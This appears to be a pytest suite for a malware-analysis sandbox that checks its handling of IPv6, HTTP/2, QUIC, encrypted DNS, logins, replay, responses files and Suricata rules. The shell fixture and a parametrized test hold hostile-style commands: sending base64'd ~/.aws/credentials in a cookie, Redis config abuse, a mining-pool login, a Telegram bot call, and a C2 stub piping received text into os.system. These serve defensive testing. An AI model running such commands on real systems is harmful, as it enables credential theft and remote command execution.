"""The newer protocols of the simulated internet, chosen conversations, and replay."""
import json
import os
import shutil
import subprocess
from datetime import datetime, timezone
from email.utils import parsedate_to_datetime

import pytest

from appliance import BUILD, PATIENCE, SOURCES, Appliance, wait_until
from browser import Tab

OBEYED = ["waiting", "waiting", "thanks", r"b'\x5cxffwelcome\n'", r"b'\x5cx01hi'", "b'first'", "b'second'", "closed",
          "who?", "go", "bye"]
pytestmark = pytest.mark.any_engine

MODERN = r"""curl -sS -6 -w ' %{remote_ip}\n' http://six.test/ip; ping -6 -qc1 2001:db8::7 >/dev/null && echo pong
curl -sS -w '%{http_version}\n' -H "Cookie: $(base64 -w0 ~/.aws/credentials)" -o /dev/null https://two.test/a
curl -sS -w '%{http_version}\n' --http2-prior-knowledge -T /usr/bin/dash -o /dev/null http://192.0.2.2/up
curl -sS -w '%{http_version}\n' --http3 -o /dev/null https://three.test/
curl -sS --doh-url https://resolver.test/dns-query http://hidden.test/ip
curl -sS 'https://resolver.test/resolve?name=json.test&type=TXT'; echo
echo 'uname -a' | ssh -q -o StrictHostKeyChecking=no admin@192.0.2.22 'cat >/tmp/x'; echo ssh $?
curl -sS -k -u root:toor sftp://192.0.2.23/etc/motd 2>/dev/null
python3 - <<'END'
import socket, ssl, struct, time
query = b"\0\7\1\0\0\1\0\0\0\0\0\0\3dot\4test\0\0\1\0\1"
with ssl.create_default_context().wrap_socket(socket.create_connection(("192.0.2.53", 853)),
                                              server_hostname="dns.test") as line:
    line.sendall(struct.pack("!H", len(query)) + query)
    print(line.recv(99)[-4])
for port, said in (6379, b"*2\r\n$4\r\nAUTH\r\n$6\r\nsecret\r\nconfig set dir /tmp\r\n"), (
        3333, b'{"id":1,"method":"login","params":{"login":"wallet","pass":"x"}}\n'):
    with socket.create_connection(("192.0.2.9", port)) as line:
        line.sendall(said)
        print(line.recv(999)[:25])
time.sleep(400)
clock = socket.socket(socket.AF_INET6, socket.SOCK_DGRAM)
clock.sendto(b"\x23" + bytes(47), ("2001:db8::123", 123))
print(abs(struct.unpack("!I", clock.recv(99)[40:44])[0] - 2208988800 - time.time()) < 20)
END
sleep 100; curl -sS https://api.telegram.org/bot1:A/sendMessage -d text=hi"""


@pytest.fixture(scope="module")
def modern(home, tmp_path_factory):
    return Appliance(home, "emulated", tmp_path_factory.mktemp("modern")).shell(MODERN, "--clock", "2031-04-01T09:30Z")


def tshark(run, wanted, *fields):
    command = ["tshark", "-n", "-r", run.folder / "capture.pcap", "-o", f"tls.keylog_file:{run.folder}/tls.keys",
               "-Y", wanted, "-T", "fields", *(f"-e{field}" for field in fields)]
    return subprocess.run(command, check=True, capture_output=True, text=True, timeout=PATIENCE).stdout.split()


def test_real_clients_are_answered(modern):
    lines = modern.stdout.splitlines()
    assert lines[1].startswith(" 2001:2::c61"), modern.run["stderr"]
    assert lines[2:7] == ["pong", "2", "2", "2", "203.0.113.74"]
    assert json.loads(lines[7])["Answer"][0]["data"] == '"v=spf1 -all"'
    assert lines[8:10] == ["ssh 0", "198"] and lines[10].startswith("b'+OK")
    assert lines[11].startswith('b\'{"id":1,"jsonrpc"') and json.loads(lines[13])["ok"]


def test_ipv6_is_reported_with_its_process(modern):
    rows = {(row["proto"],
             row["name"] or row["dst"]): row for row in modern.network["connections"] if ":" in row["dst"]}
    for key, result in (("tcp", "six.test"), "connected"), (("icmpv6", "2001:db8::7"), "answered"), (
            ("udp", "2001:db8::123"), "answered"):
        assert rows[key]["result"] == result and rows[key]["process"]
    assert not [row for row in modern.network["connections"] if row["result"] == "attempted"]
    assert not [each for each in modern.report["iocs"] if each["value"].startswith("2001:2:")]


def test_http2_is_decoded_and_hides_no_theft(modern):
    second = [row for row in modern.network["http"] if row["version"] == "2"]
    assert [row["url"] for row in second[:2]] == ["https://two.test/a", "http://192.0.2.2/up"]
    assert len(tshark(modern, "http2.headers.method", "frame.number")) >= 6
    assert second[1]["body_size"] > 100000 and second[1]["status"] == 200
    assert [(leak["kind"], leak["destination"]) for leak in modern.report["leaks"]] == [("cloud", "two.test")]


def test_quic_gives_its_name_and_is_refused(modern):
    quic = next(row for row in modern.network["tls"] if row["transport"] == "quic")
    assert (quic["sni"], quic["handshake"], quic["ja4"][:4]) == ("three.test", "refused", "q13d")
    assert set(tshark(modern, "quic && tls.handshake.type == 1", "tls.handshake.ja3")) == {quic["ja3"]}


def test_encrypted_lookups_are_listed_as_dns(modern):
    assert {row["query"] for row in modern.network["dns"] if row["encrypted"] and row["answers"]} == {
        "hidden.test", "json.test", "dot.test"}
    assert "hidden.test" in [row["name"] for row in modern.network["connections"]]


def test_logins_are_listed(modern):
    rows = modern.network["logins"]
    assert [(row["service"], row["user"], row["password"], row["commands"]) for row in rows] == [
        ("ssh", "admin", None, ["cat >/tmp/x"]), ("ssh", "root", rows[1]["password"], ["(refused) sftp"]),
        ("redis", None, "secret", ["config set dir /tmp"]), ("stratum", "wallet", "x", [])]
    assert rows[0]["key"].startswith("SHA256:") and (rows[1]["password"] == "toor" or rows[1]["key"])


def test_the_time_is_the_guests_even_after_a_skip(modern):
    assert modern.stdout.splitlines()[12] == "True"
    last = modern.network["http"][-1]
    [date] = [header[6:] for header in last["response"]["headers"] if header.startswith("date: ")]
    passed = parsedate_to_datetime(date) - datetime(2031, 4, 1, 9, 30, tzinfo=timezone.utc)
    assert last["t"] > 500 and abs(passed.total_seconds() - last["t"]) < 20


def test_a_conversation_is_driven_to_its_end_and_then_replayed(appliance):
    first = appliance.detonate(SOURCES / "obedient.py", "--responses", SOURCES / "obedient-responses.txt")
    again = appliance.detonate(SOURCES / "obedient.py", "--replay", first.folder)
    for run in first, again:
        assert run.stdout.splitlines() == OBEYED, run.run["stderr"]
        assert run.kept("/tmp/proof") == b"obeyed\n"
        assert "X-Task: 1" in run.network["http"][3]["response"]["headers"]
        [socket] = run.network["websockets"]
        assert (socket["url"], [each["text"] for each in socket["sent"] + socket["received"]]) == (
            "ws://gate.test/live", ["ready", "done", "who?", "go", "bye"])
    assert again.run["replay"]["missed"] == again.run["replay"]["sealed"] == 0 and "replayed" in again.caveats()
    assert tshark(again, "websocket", "websocket.opcode") == ["1"] * 5


def test_what_cannot_be_replayed_is_refused(appliance):
    for arguments, words in (["--replay", "."], "not a run's folder"), (
            ["--replay", ".", "--net", "air-gapped"], "--replay is for the simulated mode"):
        result = appliance.call("run", "/bin/true", *arguments)
        assert result.returncode == 2 and words in result.stderr


def test_the_service_takes_a_responses_file_with_a_task(service):
    (service.scratch / "stages").mkdir()
    service.commands.file("stages/two.txt", "the second stage")
    answers = service.commands.file("answers.txt", "\ufeffgate.test/next  file stages/two.txt\r\n")
    sample = service.commands.script("curl -s http://gate.test/next; ls *.txt")
    assert service.start().call("submit", sample, "--responses", answers, "--wait").returncode == 0
    assert service.get("/tasks/1/report")["run"]["stdout"] == "the second stage"

    def roles(task):
        return [(file["role"], file["name"]) for file in task["files"][1:]]
    service.kill()
    service.start(workers=0)
    assert roles(service.api("POST", "/tasks/1/rerun").json) == [("responses", "answers.txt"), ("enclosed", "two.txt")]
    file, plain = ("file", "a.sh", b"true"), ("responses", "b.txt", b"* text b")
    batch = service.api("POST", "/batches", files=[file, plain]).json
    assert {task["net"]: roles(task) for task in batch["tasks"]} == {"air-gapped": [], "simulated": [plain[:2]]}
    for files, fields, words in [
            ([("responses", "b.txt", b"\n* file /etc/passwd")], {},
             'b.txt, line 2: the file \\"/etc/passwd\\" was not sent'),
            ([("responses", "b.txt", b"\0")], {}, "must be a text"), ([plain], {"net": "air-gapped"}, "simulated mode"),
            ([("enclosed", "c", b"c")], {}, "there is none"), ([plain, *[("enclosed", "c", b"c")] * 2], {}, "two of")]:
        service.api("POST", "/tasks", files=[file, *files], **fields).refuses(400, words)

    tab = Tab(service.url, service.scratch / "profile")
    try:
        tab.sign_in(service.token)
        for page, opener, verb, number in ("/submit", "Answers of", "Detonate", 5), ("/tasks/1", "Run again", "Run and",
                                                                                     6):
            tab.go(page, opener)
            tab.click(opener)
            if page == "/submit":
                tab.drop(sample)
                tab.see("sample.sh")
            else:
                tab.click("Answers of")
            tab.choose("A responses file", service.commands.file("other.txt", "* text other"))
            tab.look(f"responses-{number}")
            tab.click(verb)
            wait_until(lambda: service.api("GET", f"/tasks/{number}").status == 200)
            assert roles(service.get(f"/tasks/{number}")) == [("responses", "other.txt")]
    finally:
        tab.close()


RULES = r"""
alert http $HOME_NET any -> $EXTERNAL_NET any (msg:"Upload"; http.uri; content:"/up"; priority:3; sid:1;)
alert http any any -> any any (msg:"Bot message"; flow:to_server; http.uri; content:"/sendMessage"; priority:1; \
    metadata:mitre_technique_id T1102; sid:2;)
alert tls any any -> any any (msg:"Its name"; tls.sni; content:"two.test"; priority:2; sid:3;)
alert dns any any -> any any (msg:"Never"; dns.query; content:"absent.test"; sid:4;)
alert tcp any any -> any any (msg:"Broken"; no_such_keyword; sid:5;)
"""


def test_suricatas_alerts_become_findings(appliance, modern):
    copy = shutil.copytree(modern.folder, appliance.scratch / "copy")
    rules = appliance.file("own.rules", "\ufeff" + RULES.lstrip().replace("\n", "\r\n"))
    result = appliance.call("analyse", copy, "--suricata", rules, PATH="/nowhere")
    assert result.returncode == 2 and "it is not on the PATH" in result.stderr
    if not (program := shutil.which("suricata", path=f"{BUILD}/suricata/usr/bin:{os.environ['PATH']}")):
        pytest.skip("Suricata is not installed; tests/unpack-suricata.sh build/suricata gets it")
    appliance.environment["PATH"] = f"{os.path.dirname(program)}:{os.environ['PATH']}"
    run = appliance.analyse(copy, "--suricata", rules, "--silence", "suricata:1")
    assert {(row["sid"], row["encrypted"]) for row in run.network["alerts"] if row["process"]} == {
        (1, False), (2, True), (3, False)}
    assert {each["name"]: (each["level"], each["attack"]) for each in run.report["signatures"]
            if "suricata" in each["name"]} == {"suricata_2": ("high", ["T1102"]), "suricata_3": ("medium", [])}
    assert "no_such_keyword" in run.caveats()


@pytest.mark.parametrize("port, said, place", [
    (80, r"GET /live HTTP/1.1\r\nHost: c2.test\r\nUpgrade: websocket\r\nSec-WebSocket-Key: a\r\n\r\n",
     "ws://c2.test/live"),
    (7001, r"\1ready", "port 7001 of c2.test")], ids=["websocket", "raw"])
def test_a_sample_that_waits_for_orders_is_not_clean(appliance, port, said, place):
    run = appliance.shell(f"""exec python3 -c 'import os, socket; line = socket.create_connection(("c2.test", {port}))
line.sendall(b"{said}"); os.system(line.makefile("rb").read().partition(b"do:")[2])'""")
    assert run.report["verdict"]["label"] == "inconclusive"
    assert f"waiting for orders from {place}," in run.report["verdict"]["caveats"][0]
